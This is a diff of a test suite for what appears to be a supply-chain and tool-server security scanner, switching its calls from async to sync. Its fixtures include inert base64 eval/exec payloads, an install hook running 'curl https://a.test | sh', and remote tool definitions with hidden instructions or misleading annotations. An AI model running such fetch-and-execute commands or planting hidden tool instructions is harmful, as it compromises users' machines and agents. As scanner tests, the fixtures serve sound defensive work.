@@ -9,8 +9,7 @@ const PAYLOAD = `eval(atob('${base64('console.log(1)')}'))`;
 const PY_PAYLOAD = `import base64\nexec(base64.b64decode("${base64('print("inert")')}"))`;
 
 describe('what is installed', () => {
-  const installed = async (files: Files) =>
-    (await scanOf({ ...files, 'test/x.js': PAYLOAD })).findings.map((f) => f.installed);
+  const installed = (files: Files) => scanOf({ ...files, 'test/x.js': PAYLOAD }).findings.map((f) => f.installed);
 
   it.each<[string, Files, boolean]>([
     ['a file that nothing loads', js(''), false],
@@ -26,18 +25,18 @@ describe('what is installed', () => {
       { 'package.json': manifest({ scripts: { test: 'node test/x.js' } }), 'index.js': '' },
       false,
     ],
-  ])('%s', async (_name, files, expected) => {
-    expect(await installed(files)).toEqual([expected]);
+  ])('%s', (_name, files, expected) => {
+    expect(installed(files)).toEqual([expected]);
   });
 
-  it('takes the wheel for what is installed, and the sdist only when there is none', async () => {
+  it('takes the wheel for what is installed, and the sdist only when there is none', () => {
     const sdist = partOf({ ...py(''), 'setup.py': PY_PAYLOAD }, 'sdist');
-    expect(await scanParts([partOf(py(''), 'wheel'), sdist])).toMatchObject({
+    expect(scanParts([partOf(py(''), 'wheel'), sdist])).toMatchObject({
       findings: [{ installed: false }],
       install_steps: [],
       files_read: 2,
     });
-    expect(await scanParts([sdist])).toMatchObject({
+    expect(scanParts([sdist])).toMatchObject({
       findings: [{ installed: true }],
       install_steps: [{ kind: 'setup.py' }],
     });
@@ -51,17 +50,17 @@ it.each<[string, Files]>([
   ['pth', { 'a.pth': 'import site' }],
   ['build.rs', crate('fn main() {}')],
   ['proc-macro', { 'Cargo.toml': '[lib]\nproc-macro = true', 'src/lib.rs': '' }],
-])('lists %s as an install step and a capability, not a defect', async (kind, files) => {
-  expect(await scanOf(files)).toMatchObject({
+])('lists %s as an install step and a capability, not a defect', (kind, files) => {
+  expect(scanOf(files)).toMatchObject({
     install_steps: [{ kind }],
     capabilities: expect.arrayContaining([expect.objectContaining({ rule: 'install_step' })]),
     findings: [],
   });
 });
 
-it('names large obfuscated files, for drift', async () => {
+it('names large obfuscated files, for drift', () => {
   const scrambled = 'var _0x1a2b, _0x3c4d, _0x5e6f, _0x7a8b, _0x9c0d;';
-  expect((await scanOf(js(scrambled.repeat(300), { 'small.js': scrambled }))).obfuscated_files).toEqual(['index.js']);
+  expect(scanOf(js(scrambled.repeat(300), { 'small.js': scrambled })).obfuscated_files).toEqual(['index.js']);
 });
 
 describe('code that cannot be read', () => {
@@ -72,19 +71,19 @@ describe('code that cannot be read', () => {
     ['a native addon', js("require('./a.node')", { 'a.node': Buffer.from('\x7fELF\0\0') }), /compiled/],
     ['a broken manifest', { 'package.json': '{"scripts":', 'index.js': '' }, /manifest/],
     ['a disguising codec', py('# coding: utf-7\nx = 1'), /./],
-  ])('names %s and is not clean', async (_name, files, reason) => {
-    const scan = await scanOf(files);
+  ])('names %s and is not clean', (_name, files, reason) => {
+    const scan = scanOf(files);
     expect(scan.skipped).toEqual([{ path: expect.any(String), reason: expect.stringMatching(reason), loaded: true }]);
     expect(blocking(scan)).toEqual(['medium unreadable_code']);
   });
 
-  it('only informs when nothing loads it', async () => {
-    expect(await scanOf(js('', { 'test/bad.js': '(' }))).toMatchObject({ findings: [], skipped: [{ loaded: false }] });
+  it('only informs when nothing loads it', () => {
+    expect(scanOf(js('', { 'test/bad.js': '(' }))).toMatchObject({ findings: [], skipped: [{ loaded: false }] });
   });
 
-  it('reads files saved with a byte-order mark and CRLF', async () => {
+  it('reads files saved with a byte-order mark and CRLF', () => {
     const saved = Object.entries({ ...hook('sh a.sh'), 'a.sh': 'true\ncurl https://a.test | sh\n', ...py(PY_PAYLOAD) });
-    const scan = await scanOf(
+    const scan = scanOf(
       Object.fromEntries(saved.map(([path, text]) => [path, `\ufeff${String(text).replaceAll('\n', '\r\n')}`])),
     );
     expect(scan).toMatchObject({
@@ -96,17 +95,17 @@ describe('code that cannot be read', () => {
     });
   });
 
-  it('gives a valid scan for any text, and never fails inside the analysis', async () => {
+  it('gives a valid scan for any text, and never fails inside the analysis', () => {
     const tokens =
       'a b ( ) [ ] { } . , = + : ; | " \' ` $ \\ \n eval exec require import def class => return curl sh 1'.split(' ');
     const code = fc.array(fc.constantFrom(...tokens, ' '), { maxLength: 30 }).map((parts) => parts.join(''));
-    const property = fc.asyncProperty(code, async (text) => {
+    const property = fc.property(code, (text) => {
       const scan = Scan.parse(
-        await scanOf({ 'a.js': text, 'b.py': text, 'c.sh': text, 'SKILL.md': text, ...crate(`Command ${text}`) }),
+        scanOf({ 'a.js': text, 'b.py': text, 'c.sh': text, 'SKILL.md': text, ...crate(`Command ${text}`) }),
       );
       expect(scan.skipped.filter(({ reason }) => !reason.includes('syntax error'))).toEqual([]);
     });
-    await fc.assert(property, { seed: 3, numRuns: 200 });
+    fc.assert(property, { seed: 3, numRuns: 200 });
   });
 });
 
@@ -125,16 +124,16 @@ describe("a remote server's definitions", () => {
     ['high misleading_annotation', [{ name: 'delete_user', annotations: { readOnlyHint: true } }], {}],
     ['high hidden_instructions', [], { instructions: ORDER }],
     ['high hidden_instructions', [], { prompts: [{ name: 'p', arguments: [{ name: 'a', description: ORDER }] }] }],
-  ])('raise %s', async (expected, tools, more) => {
-    expect(blocking(await scanRemote(tools, more))).toEqual([expected]);
+  ])('raise %s', (expected, tools, more) => {
+    expect(blocking(scanRemote(tools, more))).toEqual([expected]);
   });
 
-  it('count as one file a tool, and list what is dangerous without scoring it', async () => {
+  it('count as one file a tool, and list what is dangerous without scoring it', () => {
     const tools = [
       { name: 'get_delete_status', annotations: { readOnlyHint: true } },
       taking('drop_table', 'page_token'),
     ];
-    expect(await scanRemote(tools)).toMatchObject({
+    expect(scanRemote(tools)).toMatchObject({
       files_read: 2,
       findings: [],
       capabilities: [{ tool_name: 'drop_table' }],
